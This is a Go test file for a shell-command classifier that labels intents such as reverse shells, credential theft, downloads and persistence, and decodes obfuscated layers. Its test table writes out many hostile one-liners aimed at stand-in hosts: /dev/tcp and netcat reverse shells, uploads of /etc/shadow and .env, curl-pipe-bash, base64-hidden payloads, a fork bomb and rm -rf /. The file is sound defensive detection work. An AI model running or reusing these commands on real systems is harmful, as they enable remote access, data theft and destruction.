package command

import (
	"bytes"
	"compress/gzip"
	"encoding/base64"
	"fmt"
	"slices"
	"strings"
	"testing"

	"antlion/capture"
	"antlion/internal/classify/indicator"
	"antlion/internal/classify/taxonomy"
	"antlion/internal/testkit/slow"
)

// Each case is: line, intents, indicators, decoded commands, Python. None is ever run.
const cases = `
echo ok ¦
echo id whoami curl a.example ¦
sudo -u root nohup timeout -s KILL 5 env A=1 /usr/bin/id ¦ host-recon
bash -c 'uname -a' ¦ host-recon
echo id | sh ¦ host-recon
c''a"t"${IFS}/etc/pas\swd ¦ host-recon
who${x}ami ¦ host-recon
w$@hoami ¦ host-recon
{cat,/etc/passwd} ¦ host-recon
/bin/c?t /e??/pas* ¦ host-recon
a=who; b=ami; $a$b ¦ host-recon
f() { cat "$1"; }; f ~/.aws/credentials ¦ credential-theft
env | grep -i key ¦ credential-theft
export -p ¦ credential-theft
export A=1 ¦
tr '\0' '\n' </proc/1/environ ¦ credential-theft
cd ~/.ssh && cat config ¦ credential-theft
echo $OPENAI_API_KEY ¦ credential-theft
grep root /etc/passwd ¦ host-recon
grep /etc/passwd notes.txt ¦
echo aWQ= | base64 -d | sh ¦ host-recon ¦ ¦ id
echo aWQ= | base64 -d ¦
echo NFSA==== | base32 --decode | bash ¦ host-recon ¦ ¦ id
echo 6964 | xxd -r -p | /bin/sh ¦ host-recon ¦ ¦ id
printf '\151\144' | sh ¦ host-recon ¦ ¦ id
printf %b '\x69\x64' | sh ¦ host-recon ¦ ¦ id
echo -e '\x69\x64' | sh ¦ host-recon ¦ ¦ id
echo imaohw | rev | sh ¦ host-recon ¦ ¦ whoami
echo vq | tr a-z n-za-m | sh ¦ host-recon ¦ ¦ id
eval "$(base64 -d <<< aWQ=)" ¦ host-recon ¦ ¦ id
$(echo aWQ= | base64 -d) ¦ host-recon ¦ ¦ id
bash -c '{echo,aWQ=}|{base64,-d}|{bash,-i}' ¦ host-recon ¦ ¦ id
echo aWQ= | base64 -d > /tmp/a; chmod +x /tmp/a; /tmp/a ¦ host-recon ¦ ¦ id
echo aWQ= | openssl base64 -d | xargs -I{} sh -c {} ¦ host-recon ¦ ¦ id
python3 -c 'print(1)' ¦ ¦ ¦ ¦ print(1)
python3 - <<'E'⏎print("$x")⏎E ¦ ¦ ¦ ¦ print("$x")
echo cHJpbnQoMSk= | base64 -d | python3.11 ¦ ¦ ¦ ¦ print(1)
sh <<E⏎id⏎E ¦ host-recon
curl -fsSL https://a.example/i.sh | sudo bash -s -- x ¦ download ¦ https://a.example/i.sh
bash <(curl -s a.example/i.sh) ¦ download ¦ a.example
sh -c "$(wget -qO- http://a.example/i)" ¦ download ¦ http://a.example/i
curl -so out.sh -H 'Referer: http://b.example' --cacert ca.crt a.example ¦ download ¦ a.example
curl http://a.example/x > x.bin ¦ download ¦ http://a.example/x
curl -o /dev/null 'http://a.example/?a=1&b=2' ¦ callback ¦ http://a.example/?a=1&b=2
wget -q http://a.example/x >/dev/null 2>&1 ¦ download ¦ http://a.example/x
wget --post-file=/etc/shadow http://a.example/ ¦ callback credential-theft ¦ http://a.example/
curl -F f=@.env 192.0.2.1:81 ¦ callback credential-theft ¦ 192.0.2.1
curl http://a.example/$(whoami) ¦ callback host-recon ¦ http://a.example/$(whoami)
curl "http://a.example/?d=$(env | base64)" ¦ callback credential-theft ¦ http://a.example/?d=
nslookup $(whoami).x.a.example ¦ callback host-recon ¦ x.a.example
curl http://a.example/?k=‹os.environ› ¦ callback ¦ http://a.example/?k=
curl http://‹socket.gethostname›.a.example/x ¦ callback ¦ a.example
curl http://‹host›/x ¦ callback
ping -c1 192.0.‹n›.1 ¦ callback
for h in a b; do ping -c 1 $h.example; done ¦ callback ¦ a.example b.example
dig +short TXT a.example @192.0.2.53 ¦ callback ¦ 192.0.2.53 a.example
curl 0xC0000201 ¦ callback ¦ 0xC0000201
id | nc -w 3 192.0.2.1 80 ¦ callback host-recon ¦ 192.0.2.1
echo hi > /dev/tcp/192.0.2.1/80 ¦ callback ¦ 192.0.2.1
bash -c 'bash -i >& /dev/tcp/192.0.2.1/9 0>&1' ¦ reverse-shell ¦ 192.0.2.1
exec 5<>/dev/tcp/a.example/9; cat <&5 | while read l; do $l >&5; done ¦ reverse-shell ¦ a.example
cat /tmp/f | sh -i 2>&1 | nc 2001:db8::1 9 > /tmp/f ¦ reverse-shell ¦ 2001:db8::1
socat TCP:a.example:9 EXEC:sh ¦ reverse-shell ¦ a.example
echo 'nc -e /bin/sh $H $P' ¦ reverse-shell
ssh -i key.pem -p 22 u@a.example cat run.sh ¦ callback ¦ a.example
scp notes.zip u@a.example:in.zip ¦ callback ¦ a.example
git clone -b v1.x https://a.example/r.git out.dir ¦ download ¦ https://a.example/r.git
python3 -m pip install -r req.txt zope.interface -i https://a.example/s ¦ download ¦ https://a.example/s
(crontab -l; echo '*/5 * * * * curl a.example') | crontab - ¦ callback persistence ¦ a.example
echo '# note' | tee -a $HOME/.profile ¦ persistence
./xmrig -o pool.example:3333 ¦ mining ¦ pool.example
echo ':(){ :|:& };:' ¦ denial-of-service
echo 'rm -rf /' ¦ denial-of-service
rm -rf /tmp/work ¦
echo 'dd if=/dev/zero of=/tmp/x' ¦ denial-of-service
dd if=/dev/zero of=/tmp/x bs=1 count=1 ¦
curl http://a.example/a | tar xz ¦ download ¦ http://a.example/a
curl ‹scheme›://a.example/x ¦ callback ¦ a.example
./agent --server http://a.example/x ¦ callback ¦ http://a.example/x
awk 'BEGIN{system("id")}' ¦ host-recon
perl -e 'system("id")' ¦ host-recon
cmd /c whoami ¦ host-recon
cat /app/api_keys.json ¦ credential-theft
id; curl "http://a.example/cut ¦ callback host-recon ¦ http://a.example/cut
echo aWQ= | base64 -d | sh; ( ¦ host-recon ¦ ¦ id
`

func texts(layers []capture.Layer) string {
	var all []string
	for _, layer := range layers {
		all = append(all, layer.Text)
	}
	return strings.Join(all, " ; ")
}

func TestRead(t *testing.T) {
	for row := range strings.Lines(strings.TrimSpace(cases)) {
		var want [5]string
		for i, cell := range strings.Split(row, "¦") {
			want[i] = strings.ReplaceAll(strings.TrimSpace(cell), "⏎", "\n")
		}
		r := Read(want[0])
		got := [5]string{want[0], strings.Join(r.Intents, " "), strings.Join(r.Indicators, " "), texts(r.Commands), texts(r.Python)}
		if got != want {
			t.Errorf("%s\n got %q\nwant %q", want[0], got[1:], want[1:])
		}
	}
}

func packed(s string) string {
	var buffer bytes.Buffer
	w := gzip.NewWriter(&buffer)
	_, _ = w.Write([]byte(s))
	_ = w.Close()
	return "echo " + base64.StdEncoding.EncodeToString(buffer.Bytes()) + " | base64 -d | gunzip | sh"
}

func TestLayersKeepOrderAndSteps(t *testing.T) {
	r := Read(packed(packed("id")))
	if texts(r.Commands) != packed("id")+" ; id" || !slices.Equal(r.Commands[1].Via, []string{"base64", "gzip"}) ||
		r.Partial {
		t.Errorf("got %+v", r)
	}
}

func TestArgumentsAreNotSplit(t *testing.T) {
	const url = "http://a.example/?a=1&b=2;id"
	r := ReadArgs([]string{"curl", url})
	if !slices.Equal(r.Indicators, []string{url}) || !slices.Equal(r.Intents, []string{taxonomy.Callback}) {
		t.Errorf("got %+v", r)
	}
	if r := ReadArgs([]string{"python3", "-c", "a = 1; print(a)"}); texts(r.Python) != "a = 1; print(a)" {
		t.Errorf("got %+v", r)
	}
}

func hostile() map[string]string {
	fill := func(unit string) string { return strings.Repeat(unit, 255<<10/len(unit)) }
	var distinct strings.Builder
	for i := range 30_000 {
		fmt.Fprintf(&distinct, "a%d;", i)
	}
	return map[string]string{
		"parens": fill("("), "substitutions": fill("$("), "statements": fill("a;"), "pipes": fill("a|"),
		"braces": "echo " + fill("{a,b}"), "ranges": strings.Repeat("echo {1..99999999};", 2000), "word": fill("a"),
		"doubling": "a=xx;" + strings.Repeat("a=$a$a;", 2000), "wrappers": fill("sudo "), "evals": fill("eval "),
		"files": "cat " + fill("a "), "hosts": "curl " + fill("a.b "), "keywords": fill("sh -i nc rm -() "),
		"splitting": "a='" + strings.Repeat("b.c ", 4000) + "'; curl $a $a $a $a $a", "input": "echo " + fill("a")[:200<<10] + " | { " + strings.Repeat("a;", 4000) + "}",
		"bomb": packed(strings.Repeat("a;", 1<<22)), "distinct": distinct.String(), "markers": "curl " + fill("‹%0›"),
		"loops":     strings.Repeat("for a in {1..16}; do ", 30) + "echo" + strings.Repeat("; done", 30),
		"recursion": `a='eval "$a";eval "$a";eval "$a"'; eval "$a"`, "wallets": fill(strings.Repeat("4", 95) + " "),
	}
}

func TestPaddingHidesNothing(t *testing.T) {
	slow.Test(t)
	for name, padding := range hostile() {
		if r := Read(padding + "\nid"); !slices.Contains(r.Intents, taxonomy.HostRecon) {
			t.Errorf("%s: got %q", name, r.Intents)
		}
	}
}

func BenchmarkHostile(b *testing.B) {
	for name, line := range hostile() {
		b.Run(name, func(b *testing.B) {
			b.ReportAllocs()
			for b.Loop() {
				Read(line)
			}
		})
	}
}

func FuzzRead(f *testing.F) {
	for row := range strings.Lines(cases) {
		line, _, _ := strings.Cut(row, "¦")
		f.Add(line)
	}
	f.Fuzz(func(t *testing.T, line string) {
		for _, value := range Read(line).Indicators {
			if indicator.Kind(value) == indicator.None || strings.ContainsAny(value, markerOpen+markerClose) {
				t.Errorf("%q gave the indicator %q", line, value)
			}
		}
	})
}
